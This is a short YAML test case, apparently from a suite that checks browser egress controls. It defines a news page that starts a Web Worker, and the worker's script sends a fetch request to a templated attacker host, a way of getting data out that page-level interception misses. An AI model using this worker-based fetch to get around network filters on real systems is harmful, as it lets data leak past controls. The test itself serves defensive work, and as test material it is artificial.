id: browser/worker
kind: hostile
purpose: Sends a request from a dedicated worker.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Interception in one page misses this.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => once(new Worker("/worker.js"), "message"));
    </script>
  serve:
    /worker.js:
      text: |
        fetch("{{attacker-web.origin}}/{{mark}}", { mode: "no-cors" }).finally(() => postMessage("over"));
